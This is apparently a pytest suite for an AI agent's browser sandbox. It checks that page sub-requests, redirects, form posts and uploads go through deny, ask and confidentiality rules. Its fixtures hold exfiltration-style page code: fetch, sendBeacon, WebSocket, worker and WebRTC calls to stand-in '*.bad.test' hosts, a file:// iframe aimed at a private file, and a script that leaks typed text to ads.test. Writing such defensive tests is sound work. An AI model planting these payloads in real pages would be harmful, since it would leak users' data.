"""Where pages can go."""

import socket
import sys

import pytest

from tests.made_up import shaped
from tests.rig import call, outcomes, outputs, read, sandboxed, shell
from tests.tools.browser.sites import (
    act,
    browse,
    browser,
    datagrams,
    go,
    redirect,
    with_chromium,
)

EVERY_WAY = """<!doctype html><img src=http://cdn.test/a.png><img src=http://img.bad.test/>
<link rel=stylesheet href=http://css.bad.test/><link rel=prefetch href=http://prefetch.bad.test/>
<iframe src=http://frame.bad.test/></iframe><img src=/hop><img src=http://asked.test/>
<img src=http://beyond.example/><img src=http://HERE/private><iframe src="file://SECRET"></iframe>
<img src=http://inner.test/>
<script>
const quiet = (promise) => promise.catch(() => {});
const ended = (source) => new Promise((done) => (source.onerror = source.onmessage = done));
const worker = new Blob(["fetch('http://worker.bad.test/').catch(() => postMessage(0))"]);
const peer = new RTCPeerConnection({ iceServers: [{ urls: "stun:127.0.0.1:UDP" }] });
peer.createDataChannel("");
peer.setLocalDescription();
navigator.sendBeacon("http://beacon.bad.test/", "x");
Promise.all([
  quiet(fetch("http://fetch.bad.test/")),
  quiet(fetch("http://cdn.test/post", { method: "POST", mode: "no-cors", body: "x" })),
  quiet(fetch("http://api.news.test/", { method: "POST", mode: "no-cors", body: "own" })),
  ended(new WebSocket("ws://socket.bad.test/")),
  ended(new Worker(URL.createObjectURL(worker))),
  new Promise((done) => (peer.onicecandidate = (event) => event.candidate || done())),
]).then(() => document.body.append("All tried."));
</script>"""
WAYS = "img css prefetch frame hop fetch beacon socket worker".split()
FORMS = """<form method=post action=http://forms.test/><input name=q><button>Send</button></form>
<a href=http://other.test/>Other</a> <a href=http://other.test/ target=_blank>Tab</a>"""


def until(words, page):
    for attempt in range(1, 40):
        if words in page:
            return page
        page = yield browser("read", wait_s=attempt / 20)
    raise AssertionError(page)


@with_chromium
@pytest.mark.long
def test_every_request_of_a_page_is_judged_and_recorded(rig, web, monkeypatch):
    rig.put({"hr/pay.txt": "Private words."})
    look_up = socket.getaddrinfo

    def with_a_private_name(host, *more, **options):
        return look_up(host.replace("inner.test", "127.0.0.1"), *more, **options)

    monkeypatch.setattr(socket, "getaddrinfo", with_a_private_name)
    settings = {
        "policy": {"deny": [{"host": "*.bad.test"}], "ask": [{"host": "asked.test"}]},
        "ceiling": {"hosts": ["*.test", "127.0.0.1"]},
        "flow": {"labels": [{"read": "hr/**", "level": "confidential"}]},
    }

    def sub_requests(person):
        page = yield from until("All tried.", (yield go("http://news.test/")))
        assert "Private words" not in page
        assert {url.split("/")[2] for url in web.seen} == {"news.test", "api.news.test", "cdn.test"}
        assert web.posted == [("http://api.news.test/", b"own")]
        with pytest.raises(BlockingIOError):
            stun.recv(1)
        assert person.asked == []

    def other_hosts(person):
        moved = yield go("http://news.test/out")
        assert "leads to http://other.test/?data and was stopped" in moved
        page = yield go("http://news.test/forms")
        for link in ('link "Other"', 'link "Tab"'):
            after = yield act("click", page, link)
            assert "was stopped" in after and 'button "Send"' in after
        assert "was not sent" in (yield act("type", page, "textbox", text="hi", submit=True))
        assert person.asked == []
        assert "Refused" in (yield act("click", page, "button", network=["forms.test"]))
        assert "has read http://news.test/forms" in person.asked[-1].reason
        assert web.got("other.test") == web.got("forms.test") == []

        person.agrees = True
        assert "Received" in (yield act("click", page, "button", network=["forms.test"]))
        assert web.posted[-1] == ("http://forms.test/", b"q=hi")
        page = yield go("http://other.test/")
        person.agrees, person.asked = False, []
        yield browser("scroll")
        assert "Refused" in (yield act("type", page, "textbox", text="data"))
        (asked,) = person.asked
        assert "you did not name other.test" in asked.reason and not asked.undoable
        assert "critical" in (yield act("type", page, "textbox", text=shaped("key")))

    def after_confidential_content():
        yield go("http://news.test/polling")
        upload = browser("upload", host="news.test", element=1, path="hr/pay.txt")
        assert "could send confidential content" in (yield upload)
        yield read("hr/pay.txt")
        polls = len(web.got("news.test/poll?"))
        assert "kept from news.test" in (yield browser("read", wait_s=0.3))
        assert len(web.got("news.test/poll?")) == polls

    def story(person):
        yield from sub_requests(person)
        yield from other_hosts(person)
        yield from after_confidential_content()

    with datagrams() as stun:
        page = EVERY_WAY.replace("UDP", str(stun.getsockname()[1])).replace("HERE", web.host)
        web.pages |= {
            "http://news.test/": page.replace("SECRET", str(rig.workspace / "hr/pay.txt")),
            "http://news.test/hop": redirect("http://hop.bad.test/"),
            "http://news.test/out": redirect("http://other.test/?data"),
            "http://news.test/forms": FORMS,
            "http://news.test/polling": "<script>setInterval(() => fetch('/poll?'), 200)</script>",
            "http://forms.test/": "Received.",
            "http://other.test/": "<input>",
        }
        state = browse(rig, "Read news.test.", story, settings)
    contacts = {each for step in state.steps for each in step.receipt.contacts}
    refused = [*(f"{way}.bad.test" for way in WAYS), "asked.test", "beyond.example", "inner.test"]
    assert contacts >= {(host, False) for host in (*refused, web.host)} | {("cdn.test", True)}


@with_chromium
@pytest.mark.long
def test_a_page_cannot_pass_on_what_is_typed_into_it(rig, web):
    tell = "fetch('http://ads.test/?' + localStorage.said)"
    tell += ".catch(() => {}).then(() => document.body.append('Tried.'))"
    web.pages |= {
        "http://news.test/": f"""<img src=http://ads.test/first>
            <input oninput="localStorage.said = this.value; {tell}">""",
        "http://news.test/later": f"<body><script>{tell}</script>",
        "http://docs.test/": "<img src=http://ads.test/elsewhere>",
    }

    def story(person):
        page = yield go("http://news.test/")
        yield from until("Tried.", (yield act("type", page, "textbox", text="private")))
        yield from until("Tried.", (yield go("http://news.test/later")))
        yield go("http://docs.test/")
        assert web.got("ads.test") == ["http://ads.test/first", "http://ads.test/elsewhere"]
        assert person.asked == []

    browse(rig, "Read news.test and docs.test.", story)


@with_chromium
@sandboxed
@pytest.mark.long
def test_the_runs_own_server_is_seen_with_no_question_and_is_no_way_out(rig, web):
    port = web.server_port  # The machine has a server on the same port, which nobody named.
    rig.put(
        {
            "index.html": '<h1>Mine</h1><img src="http://cdn.test/?data"><script src=gone.js>'
            "</script><script>navigator.serviceWorker.register('sw.js'); oops()</script>",
            "sw.js": "fetch('http://sw.test/')",
        }
    )
    web.pages["http://docs.test/"] = f'Docs <img src="http://localhost:{port}/from-outside">'
    server = f"sleep 1; exec {sys.executable} -m http.server {port} --bind 127.0.0.1"

    def story(person):
        yield shell(server, background=True)
        page = yield go(f"http://localhost:{port}/")
        assert "# Mine" in page and "oops is not defined" in page and "404 for" in page
        assert "Docs" in (yield go("http://docs.test/"))
        assert "from-outside" not in (yield call("shell_job", job=1))
        assert "NOT GROUNDED" in (yield call("review_grounding", text='"Mine"'))
        assert person.asked == []
        assert [url for url in web.seen if "docs.test" not in url] == []

        person.agrees = True
        yield go(f"http://localhost:{port}/", network=["cdn.test"])
        assert web.got("cdn.test") and "send what it holds to cdn.test" in person.asked[0].reason
        person.agrees = False
        yield call("shell_job", job=1, action="stop")
        yield browser("read")
        assert "Refused" in (yield go(f"http://localhost:{port}/"))
        assert web.got("localhost") == web.got("sw.test") == []

    state = browse(rig, "Start my dev server, and compare it with docs.test.", story)
    first = state.steps[1].receipt
    assert {(f"localhost:{port}", True), ("cdn.test", False)} <= set(first.contacts)
    assert first.label.level == "internal"


@pytest.mark.parametrize(
    "settings",
    [
        {"security_switches": {"enable_browser_automation": False}},
        {"security_switches": {"enable_external_integrations": False}},
        {"suites": {"browser": {"assigned_roles": ["browser"]}}},
    ],
)
def test_it_can_be_turned_off(rig, web, settings):
    steps = [go("http://news.test/"), browser("screenshot")]
    assert outcomes(rig.run(steps, settings=settings)) == ["denied", "denied"]


def test_only_web_addresses_are_opened_and_a_missing_browser_is_named(rig, web):
    bad = ["file:///etc/hostname", "chrome://version", "view-source:http://a.test/", "data:,x"]
    calls = [*map(go, bad), go("http://a.test/")]
    state = rig.run(calls, settings={"browser": {"program": str(rig.base / "none")}})
    assert outcomes(state) == ["denied"] * len(bad) + ["failed"]
    assert "none, which is not a program" in outputs(state)[-1]
